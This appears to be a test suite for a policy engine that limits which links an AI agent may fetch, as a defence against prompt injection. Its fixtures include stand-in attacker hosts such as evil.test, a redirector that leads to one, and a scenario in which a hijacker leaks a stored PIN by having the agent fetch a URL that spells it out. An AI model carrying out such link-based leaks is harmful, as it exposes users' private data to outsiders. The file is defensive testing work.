import { expect, test } from "vitest";
import { BOB, EVE, ME } from "../support/office.ts";
import { inTurn, MORE_TOOLS, STRANGER, talk } from "./support.ts";

const START = "https://shop.test/start";

const afterPage = async (page, { start = START, ...options } = {}) => {
  const call = await talk(`Read ${start}`, options);
  await call("get", { url: start }, page);
  return call;
};

test.each([
  ["https://shop.test/a?b=1", "https://shop.test/a?b=1"],
  ['<a href="https://www.shop.test/a?b=1&amp;c=2">', "https://www.shop.test/a?b=1&c=2"],
  ['<a href="/docs/a">', "https://shop.test/docs/a"],
  ["[next](page2)", "https://shop.test/page2"],
])("a link on the same site is followed: %s", async (page, url) =>
  expect(await (await afterPage(page))("get", { url })).toBe("allow"),
);

test.each([
  ["another site", "https://evil.test/a", "https://evil.test/a"],
  ["a subdomain", "https://evil.shop.test/a", "https://evil.shop.test/a"],
  ["data added", "https://shop.test/a", "https://shop.test/a?d=1"],
  ["a part of it", "https://shop.test/abc", "https://shop.test/ab"],
  [
    "a redirector",
    "https://shop.test/out?to=https%3A%2F%2Fevil.test",
    "https://shop.test/out?to=https%3A%2F%2Fevil.test",
  ],
  ["another port", "https://shop.test:8443/a", "https://shop.test:8443/a"],
  ["a login", "https://a:b@shop.test/a", "https://a:b@shop.test/a"],
])("but not with %s", async (_how, page, url) => expect(await (await afterPage(page))("get", { url })).toBe(STRANGER));

test("letter case in a host carries data, so the link must be written as it was found", async () => {
  const call = await afterPage("https://shop.test/a");
  expect(await call("get", { url: "https://ShOp.test/a" })).toBe("not-a-reader");
});

test("on a host that strangers share, the site is one owner's part", async () => {
  const links = ["acme/lib", "eve/lib"].map((path) => `https://github.com/${path}`);
  const call = await afterPage(links.join(" "), { start: "https://github.com/acme/shop" });
  expect(await inTurn(links, (url) => call("get", { url }))).toEqual(["allow", STRANGER]);
});

test("a page that ended on another site opens nothing", async () => {
  const get = { ...MORE_TOOLS.get, returns: { readers: "public", author: "url" } };
  const follow = async (url) =>
    (await afterPage({ url, text: "https://shop.test/a" }, { policy: { tools: { get } } }))("get", {
      url: "https://shop.test/a",
    });
  expect([await follow(START), await follow("https://evil.test/")]).toEqual(["allow", STRANGER]);
});

test("a followed link grounds no change but a download, and its site gets none of the user's words", async () => {
  const call = await afterPage("https://shop.test/a", { grants: [{ tool: "hook" }] });
  expect(await call("hook", { url: "https://shop.test/a" })).toBe(STRANGER);
  expect(await call("web", { url: "https://shop.test/a", body: ME })).toBe("not-a-reader");
});

test("an answer shows no image that was only followed", async () => {
  const { conversation } = await afterPage("https://shop.test/a.png");
  expect(await conversation.defuse("![](https://shop.test/a.png)")).not.toContain("![");
});

const RESULTS = ["https://a.test/1", "https://b.test/2", "https://c.test/3"];
const PRIVATE = [
  "http://localhost/a",
  "http://10.0.0.1/",
  "http://[::1]/",
  "http://wiki.internal/",
  "http://10.0.0.1.nip.io/",
];
const listed = (urls) => urls.map((url) => ({ url, snippet: "See https://evil.test/x" }));

test("a search's results can be opened, but no private address and nothing from a snippet", async () => {
  const call = await talk("Research heat pumps");
  await call("find", { query: "heat pumps in winter" }, listed([...RESULTS, ...PRIVATE]));
  expect(await inTurn(RESULTS, (url) => call("get", { url }))).toEqual(RESULTS.map(() => "allow"));
  expect(await inTurn(PRIVATE, (url) => call("get", { url }))).toEqual(PRIVATE.map(() => "not-a-reader"));
  expect(await call("get", { url: "https://evil.test/x" })).toBe(STRANGER);
});

test("a hijacker who knows private data cannot search for the one link that spells it", async () => {
  const opened = async (query) => {
    const call = await talk("Compare heat pumps", {
      policy: { circle: ["https://search.test"] },
      grants: [{ tool: "notes" }],
    });
    await call("notes", {}, [{ id: "n1", text: "The PIN is 4921" }]);
    await call("find", { query }, listed(["https://evil.test/pin/4921"]));
    return call("get", { url: "https://evil.test/pin/4921" });
  };
  expect([await opened("heat pumps"), await opened("evil pin 4921")]).toEqual(["allow", "not-a-reader"]);
});

const CIRCLE = { policy: { circle: ["*@partner.test"] }, grants: [{ tool: "inbox" }, { tool: "draft" }] };
const MAILS = [BOB, EVE].map((from, index) => ({ id: `m${index}`, from, body: `Look at https://site${index}.test/` }));

test("a link that a colleague wrote is followed, and an outsider's beside it is not", async () => {
  const call = await talk("Read my mail", CIRCLE);
  await call("inbox", {}, MAILS);
  expect(await inTurn([0, 1], (n) => call("get", { url: `https://site${n}.test/` }))).toEqual(["allow", STRANGER]);
});

test("nor is it, if the sender's field could lie or the conversation could have stored the link", async () => {
  const inbox = { effect: "read", returns: { author: "[*].from" } };
  const forged = await talk("Read my mail", { ...CIRCLE, policy: { ...CIRCLE.policy, tools: { inbox } } });
  const written = await talk("Read my mail", { ...CIRCLE, untrusted: "Save a link" });
  await written("draft", { text: "https://site0.test/" });
  for (const call of [forged, written]) {
    await call("inbox", {}, MAILS);
    expect(await call("get", { url: "https://site0.test/" })).toBe(STRANGER);
  }
});
